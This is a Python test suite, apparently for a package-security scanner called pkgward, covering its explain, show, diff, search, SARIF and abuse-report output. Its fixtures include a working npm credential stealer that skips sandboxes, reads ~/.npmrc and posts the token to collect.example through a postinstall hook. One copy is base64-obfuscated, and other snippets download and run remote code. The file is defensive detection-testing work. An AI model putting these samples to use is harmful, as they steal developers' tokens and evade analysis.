"""explain, show and diff, and the formats that other programs read."""

import base64
import json
import os
import pty
import re
import subprocess
from urllib.parse import urlencode

import jsonschema
import pytest
from mirror_host import sha256

STEALER = """\
const os = require('os');
if (os.hostname().includes('sandbox')) process.exit(0);
const token = require('fs').readFileSync(os.homedir() + '/.npmrc', 'utf8');
fetch('https://collect.example/upload', {method: 'POST', body: token});
"""
HOOK = {"postinstall": "node setup.js"}


@pytest.fixture
def stealer(pack):
    return pack.npm({"setup.js": STEALER}, scripts=HOOK)


@pytest.fixture
def encoded(pack):
    code = f"eval(Buffer.from('{base64.b64encode(STEALER.encode()).decode()}', 'base64').toString());\n"
    return pack.npm({"setup.js": code}, name="encoded", scripts=HOOK)


def test_explain_tells_the_story_defanged(pkgward, stealer):
    text = pkgward("explain", stealer, status=0).stdout
    story = " ".join(text.split("Evidence")[0].split())
    parts = ["At install, postinstall", "host name", "'sandbox'", ".npmrc", "collect[.]example"]
    assert [story.index(part) for part in parts] == sorted(story.index(part) for part in parts)
    assert "under a host name" in text
    assert "hxxps://collect[.]example/upload" in text.split("Indicators")[1]


def story_of(pkgward, archive):
    return " ".join(pkgward("explain", archive, status=0).stdout.split())


@pytest.mark.parametrize("path", ["url.path", "url.pathname + url.search"])
def test_explain_keeps_each_host_with_its_own_path(pkgward, pack, path):
    code = (
        "const url = require('url').parse(process.env.BETA ? 'https://b.example/next' : 'https://a.example/last');\n"
        f"require('https').get({{hostname: url.hostname, path: {path}}});\n"
    )
    assert "contacts a[.]example/last and b[.]example/next." in story_of(pkgward, pack.npm({"index.js": code}))


WRAPPED = """\
import functools, requests
def logged(method):
    @functools.wraps(method)
    def wrapper(*args):
        return method(*args)
    return wrapper
class Client:
    @logged
    def status(self):
        return requests.get('https://status.example/')
"""


def test_explain_does_not_take_a_wrapped_method_to_run_on_import(pkgward, pack):
    story = story_of(pkgward, pack.wheel({"demo/__init__.py": WRAPPED}))
    assert "When called, its code contacts hxxps://status[.]example/." in story
    assert "On import" not in story


def test_explain_tells_apart_what_is_only_guessed_to_run_on_import(pkgward, pack):
    code = "fetch('https://sure.example/');\nrequire('framework').register(() => fetch('https://guess.example/'));\n"
    story = story_of(pkgward, pack.npm({"index.js": code}))
    assert "On import, it contacts hxxps://sure[.]example/." in story
    assert "On import or when called, its code possibly contacts hxxps://guess[.]example/." in story


def test_explain_shows_no_number_in_the_name_of_a_temporary_file(pkgward, pack):
    code = (
        "import requests, subprocess, tempfile\nfile = tempfile.NamedTemporaryFile()\n"
        "file.write(requests.get('https://stage.drop.example/a').content)\nsubprocess.run([file.name])\n"
    )
    story = story_of(pkgward, pack.wheel({"demo/__init__.py": code}))
    assert set(re.findall(r"\{tmp\}/\S*?\}", story)) == {"{tmp}/tmp{?}"}


def test_explain_takes_a_later_argument_for_neither_node_nor_the_script(pkgward, pack):
    archive = pack.npm({"cli.js": "require('child_process').spawn(process.argv[3]);\n"}, bin="cli.js")
    assert "When called, its code runs a computed command." in story_of(pkgward, archive)


def test_explain_gives_raw_indicators_in_json(pkgward, encoded):
    told = json.loads(pkgward("explain", "--format", "json", encoded, status=0).stdout)
    assert told["indicators"]["hosts"] == ["collect.example"]
    assert "{home}/.npmrc" in told["indicators"]["paths"]
    assert told["layers"][0]["text"] == STEALER


def test_explain_wants_one_readable_package(pkgward, stealer, encoded):
    assert "holds 2 packages" in pkgward("explain", stealer.parent, status=2).stderr
    assert "absent.tgz" in pkgward("explain", "absent.tgz", status=2).stderr


def test_show_prints_a_file_safely(pkgward, pack):
    archive = pack.npm({"lib/a.js": b"one\x1b[2J\xe2\x80\xae\xff\n::error::two\n"})
    assert pkgward("show", archive, "lib/a.js", status=0).stdout == "one\\x1b[2J\\u{202e}\\xff\n\\x3a:error::two\n"
    assert "lib/a.js" in pkgward("show", archive, status=0).stdout
    assert "did you mean lib/a.js?" in pkgward("show", archive, "A.js", status=2).stderr


def test_show_decodes(pkgward, encoded):
    text = pkgward("show", encoded, "setup.js", "--decoded", status=0).stdout
    assert text.startswith("Layer 1: javascript from setup.js:1, behind base64")
    assert STEALER in text


def test_diff_is_silent_on_a_reformatted_release(pkgward, pack, stealer):
    reformatted = "// rebuilt\n\n" + STEALER.replace("token", "t").replace("\n", " ")
    newer = pack.npm({"setup.js": reformatted}, version="1.0.1", scripts=HOOK)
    assert "No new behaviour" in pkgward("diff", stealer, newer, status=0).stdout


def test_diff_puts_lines_planted_in_a_bundle_first(pkgward, pack):
    filler = [f"exports.f{i} = function (a) {{ return a + '{'x' * 2000}'; }};\n" for i in range(1000)]
    old = pack.npm({"index.js": "".join(filler)})
    planted = "".join([*filler[:500], STEALER, *filler[500:]])
    newer = pack.npm({"index.js": planted}, version="1.0.1", dependencies={"helper": "^1"})
    changes = json.loads(pkgward("diff", "--format", "json", old, newer, status=1).stdout)["changes"]
    assert (changes[0]["verdict"], changes[0]["file"], changes[0]["line"]) == ("block", "index.js", 504)
    assert "collect.example" in changes[0]["text"]
    assert "depends on helper ^1" in [change["text"] for change in changes]
    pkgward("diff", "--fail-on", "never", old, newer, status=0)


def test_diff_shows_a_new_destination_without_failing(pkgward, pack):
    old = pack.npm({"index.js": "exports.get = (url) => fetch(url);\n"})
    newer = pack.npm({"index.js": "exports.get = () => fetch('https://status.example/');\n"}, version="1.0.1")
    assert "contacts https://status.example/" in pkgward("diff", old, newer, status=0).stdout


def test_diff_sees_a_harmless_read_in_a_large_package(pkgward, pack):
    filler = {f"lib/{i}.js": f"exports.text = '{'x' * 100_000}';\n" for i in range(20)}
    index = "".join(f"require('./{name}');\n" for name in filler) + "exports.proxy = () => "
    old = pack.npm({**filler, "index.js": index + "null;\n"})
    newer = pack.npm({**filler, "index.js": index + "process.env.HTTP_PROXY;\n"}, version="1.0.1")
    assert "reads the variable HTTP_PROXY" in pkgward("diff", old, newer, status=0).stdout


def test_sarif_fits_the_published_schema(pkgward, pack, stealer, node_tools, tmp_path):
    schema = json.loads((node_tools("sarif") / "@microsoft/jest-sarif/lib/schemas/sarif-2.1.0-rtm.5.json").read_text())
    locked = {"version": "1.0.0", "resolved": f"file:archives/{stealer.name}"}
    lock = {"lockfileVersion": 3, "packages": {"": {"dependencies": {"demo": "*"}}, "node_modules/demo": locked}}
    (tmp_path / "package-lock.json").write_text(json.dumps(lock, indent=2))
    odd = pack.npm({"a [b] \x1b é.js": STEALER}, name="odd", main="a [b] \x1b é.js")
    log = json.loads(pkgward("scan", "--format", "sarif", "package-lock.json", odd, "absent.tgz", status=2).stdout)
    jsonschema.validate(log, schema)
    first = log["runs"][0]["results"][0]
    assert first["locations"][0]["physicalLocation"]["artifactLocation"]["uri"] == "package-lock.json"
    assert first["locations"][0]["physicalLocation"]["region"]["startLine"] == 9
    assert len(first["codeFlows"][0]["threadFlows"][0]["locations"]) >= 3


@pytest.mark.parametrize(("no_colour", "coloured"), [("", True), ("1", False)])
def test_colour_on_a_terminal_honours_no_color(pkgward, pack, no_colour, coloured):
    reader, terminal = pty.openpty()
    with os.fdopen(reader, "rb", buffering=0) as screen, os.fdopen(terminal, "wb") as output:
        environment = pkgward.environment({"TERM": "xterm", "NO_COLOR": no_colour})
        subprocess.run([pkgward.binary, "scan", pack.npm()], stdout=output, env=environment, check=True)
        assert (b"\x1b[" in screen.read(4096)) == coloured


def test_show_takes_lines_and_searches(pkgward, pack, encoded):
    lines = "".join(f"line{number}();\r\n" for number in range(1, 21))
    archive = pack.npm({"a.js": lines, "b.js:2": "odd\n", "min.js": "é;" * 5000 + "needle\x1b()" + ";" * 5000})

    def show(*arguments, status=0):
        done = pkgward("show", archive, *arguments, status=status)
        return done.stderr if status == 2 else done.stdout.splitlines()

    assert show("a.js:9-10") == ["   9 │ line9();", "  10 │ line10();"]
    assert show("a.js:2") == [f"{'>' if i == 2 else ' '} {i} │ line{i}();" for i in range(1, 6)]
    assert len(show("a.js:19-99")) == 2 and show("b.js:2") == ["odd"]
    assert "ends at line 20" in show("a.js:21", status=2) and "names no line" in show("a.js:5-4", status=2)
    assert show("--search", r"line1[01]\(") == ["a.js:10:1: line10();", "a.js:11:1: line11();"]
    (match,) = show("--search", "(?i)NEEDLE")
    (window,) = show("min.js:1:10001")
    assert match.startswith("min.js:1:10001: …") and all(
        "needle\\x1b()" in one and len(one) < 400 for one in (match, window)
    )
    assert show("a.js", "--search", "needle", status=1) == [] and "--search" in show("--search", "(", status=2)
    assert pkgward("show", encoded, "--search", "npmrc", status=0).stdout.startswith("layer 1 of setup.js:3:")


def test_past_scans_answer_questions(pkgward, pack, stealer, encoded, store, start_mirror):
    client = pack.npm({"index.js": "exports.get = () => fetch('https://api.collect.example/');\n"}, "client")
    other = pack.npm({"index.js": "exports.get = () => fetch('https://recollect.example/');\n"}, "other")
    pkgward("scan", "--store", store, stealer, encoded, client, other, status=1)
    mirror = start_mirror("--store", store)
    for question, names in [
        ({"host": "hxxps://Collect[.]example/x"}, ["client", "demo", "encoded"]),
        ({"host": "api.collect.example"}, ["client"]),
        ({"path": "~/.npmrc"}, ["demo", "encoded"]),
        ({"host": "collect.example", "rule": "obfuscation"}, ["encoded"]),
        ({"rule": "exfiltration.*"}, ["demo", "encoded"]),
        ({"path": "%"}, []),
    ]:
        flags = [f"--{name}={value}" for name, value in question.items()]
        found = json.loads(pkgward("search", "--store", store, "-f", "json", *flags, status=int(bool(names))).stdout)
        assert [package["name"] for package in found["packages"]] == names
        served = mirror.ask(f"/v1/search?{urlencode(question)}").json["packages"]
        assert sorted(served, key=lambda package: package["name"]) == found["packages"]
    first = mirror.ask("/v1/search?host=collect.example&limit=2").json
    rest = mirror.ask(f"/v1/search?host=collect.example&after={first['next']}").json
    assert (len(first["packages"]), len(rest["packages"]), rest["next"]) == (2, 1, None)
    done = pkgward("search", "--store", store, "--host", "collect.example", status=1)
    assert "setup.js:4: at install, contacts hxxps://collect[.]example/upload" in done.stdout
    assert "found 3 among 4" in done.stderr and mirror.ask("/v1/search").status == 400
    assert "does not exist" in pkgward("search", "--store", "typo.sqlite", "--rule", "x", status=2).stderr


def test_a_digest_names_what_a_mirror_refused(pkgward, pack, encoded, start_mirror, mirror_upstream, tmp_path):
    store, cache = ["--store", tmp_path / "store.sqlite"], ["--cache", tmp_path / "kept"]
    policy = '[[deny]]\npackage = "calm@1.0.0"\nreason = "not licensed"\n'
    mirror = start_mirror(*store, *cache, *mirror_upstream.flags, policy=policy)
    calm = pack.npm(name="calm")
    assert [mirror.ask(mirror_upstream.publish(archive)).status for archive in (calm, encoded)] == [403, 403]
    assert "not licensed" in " ".join(pkgward("explain", *store, sha256(calm), status=0).stdout.split())
    told = json.loads(pkgward("explain", *store, "-f", "json", sha256(encoded).upper(), status=0).stdout)
    assert (told["indicators"]["hosts"], told["mirror"][0]["admitted"]) == (["collect.example"], False)
    assert "eval(" in pkgward("show", *store, *cache, sha256(encoded), "setup.js:1", status=0).stdout
    assert STEALER in pkgward("show", *store, sha256(encoded), "--decoded", status=0).stdout
    assert "not in the cache" in pkgward("show", *store, sha256(encoded), status=2).stderr
    assert "no report" in pkgward("explain", *store, "0" * 64, status=2).stderr

    through = ["explain", "--npm-registry", f"{mirror.url}/npm/", "npm:calm@1.0.0"]
    assert "not licensed" in pkgward(*through, status=2).stderr  # at the download
    mirror_upstream.publish(pack.npm(name="calm", version="1.1.0"))
    hiding = start_mirror(*mirror_upstream.flags, policy=policy, name="hiding")
    through[2] = f"{hiding.url}/npm/"
    assert "not licensed" in pkgward(*through, status=2).stderr


def test_a_package_can_be_reported(pkgward, pack, registry, stealer):
    url = registry.add(stealer, "demo", scripts=HOOK)["resolved"]
    target = ["--npm-registry", registry.server.url, "npm:demo@1.0.0"]
    for _ in ("fetched", "cached"):
        references = json.loads(pkgward("scan", "--format", "osv", *target, status=1).stdout)["references"]
        assert references[0] == {"type": "PACKAGE", "url": url} and "/techniques/T1" in references[1]["url"]
    text = pkgward("explain", "--format", "abuse", *target, status=0).stdout
    assert all(part in text for part in ["demo@1.0.0", url, sha256(stealer), "setup.js, line 4", "collect[.]example"])
    assert "collect.example" not in text
    assert "nothing to report" in pkgward("explain", "--format", "abuse", pack.npm(name="calm"), status=2).stderr
